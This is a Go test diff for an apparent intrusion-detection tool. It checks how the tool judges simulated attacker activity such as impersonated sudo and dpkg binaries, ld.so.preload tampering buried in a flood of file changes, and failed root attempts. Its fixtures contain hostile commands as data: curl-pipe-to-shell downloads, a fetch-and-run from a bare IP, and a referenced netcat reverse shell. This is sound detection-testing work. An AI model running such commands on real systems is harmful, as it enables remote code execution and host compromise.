@@ -224,6 +224,7 @@ func TestAContainerAnswersForTheHostsFilesAndNotItsOwn(t *testing.T) {
 	}
 	assert.Equal(t, finding.Suspicious, verdict("/mnt/node/root/.ssh/authorized_keys"))
 	assert.Equal(t, finding.Insufficient, verdict("/etc/cron.d/app"))
+	assert.Equal(t, finding.Insufficient, verdict("/build/image/etc/cron.d/app"))
 	assert.Equal(t, finding.Insufficient, verdict("/root/.ssh/authorized_keys"))
 }
 
@@ -234,4 +235,58 @@ func TestForgedAncestriesEnd(t *testing.T) {
 	}
 	log.exec(started{pid: 5, ppid: 5, uid: 33}, "sh", "-c", shellOverNetcat)
 	assert.Equal(t, finding.Compromised, log.analyze(t, nil).Verdict)
+}
+
+func TestAProgramGainsNoTrustByItsName(t *testing.T) {
+	log := newAuditLog()
+	log.exec(started{pid: 402, ppid: 401, uid: 1000, exe: "/home/ana/sudo"}, "sudo", "bash")
+	log.exec(started{pid: 402, ppid: 401}, "bash")
+	log.create(started{pid: 500, ppid: 499, exe: "/home/ana/dpkg"}, "/etc/ld.so.preload")
+	told := toldIn(log.analyze(t, nil).Findings)
+	assert.Contains(t, told, "ana became root without sudo")
+	assert.Contains(t, told, "dpkg wrote /etc/ld.so.preload")
+}
+
+func TestAFloodOfFileChangesHidesNoFoothold(t *testing.T) {
+	log := newAuditLog()
+	writer := started{pid: 500, ppid: 499, exe: "/usr/bin/cp"}
+	for n := range 100_010 {
+		log.create(writer, fmt.Sprintf("/tmp/%d", n))
+	}
+	log.create(writer, "/etc/ld.so.preload")
+	assert.Equal(t, finding.Suspicious, log.analyze(t, nil).Verdict)
+}
+
+func TestAnIntrudersDownloadIsNotFoldedIntoAnOldOne(t *testing.T) {
+	log := newAuditLog()
+	log.exec(started{pid: 300, ppid: 80, uid: 990}, "sh", "-c", "curl -s https://get.example.com/tool | sh")
+	log.now = log.now.AddDate(0, 2, 0)
+	log.exec(started{pid: 304, ppid: 80, uid: 990}, "sh", "-c", shellOverNetcat)
+	log.exec(started{pid: 305, ppid: 80, uid: 990}, "sh", "-c", "curl -s https://cdn.example.net/x | sh")
+	result := log.analyze(t, nil)
+	assert.Contains(t, indicatorValues(result), "cdn.example.net")
+	assert.NotContains(t, toldIn(chainOf(result)), "get.example.com")
+}
+
+func TestADaemonThatFetchesFromABareAddressAndRunsItIsTaken(t *testing.T) {
+	verdict := func(site string) finding.Verdict {
+		log := newAuditLog()
+		log.exec(started{pid: 304, ppid: 80, uid: 990}, "curl", "-o", "/tmp/helper", site+"/h")
+		log.exec(started{pid: 305, ppid: 80, uid: 990, exe: "/tmp/helper"}, "/tmp/helper")
+		return log.analyze(t, nil).Verdict
+	}
+	assert.Equal(t, finding.Compromised, verdict("http://192.0.2.8"))
+	assert.Equal(t, finding.Insufficient, verdict("https://static.example.org"))
+	assert.Equal(t, finding.Insufficient, verdict("http://10.0.0.2"))
+}
+
+func TestTryingForRootIsNotHavingIt(t *testing.T) {
+	log := newAuditLog()
+	log.exec(started{pid: 304, ppid: 90, uid: 33}, "sh", "-c", shellOverNetcat)
+	log.exec(started{pid: 305, ppid: 304, uid: 33}, "chmod", "u+s", "/tmp/x")
+	log.exec(started{pid: 306, ppid: 304, uid: 33, setuid: true}, "sudo", "-l")
+	refusal := log.now.Format(time.RFC3339) + " h sudo: www-data : user NOT in sudoers ; TTY=pts/1 ; PWD=/ ; USER=root ; COMMAND=list\n"
+	result := log.analyze(t, map[string]string{"var/log/auth.log": refusal})
+	assert.Contains(t, toldIn(chainOf(result)), "refused by sudo")
+	assert.False(t, slices.ContainsFunc(result.Recommendations, func(r finding.Recommendation) bool { return r.Action == finding.Rebuild }))
 }
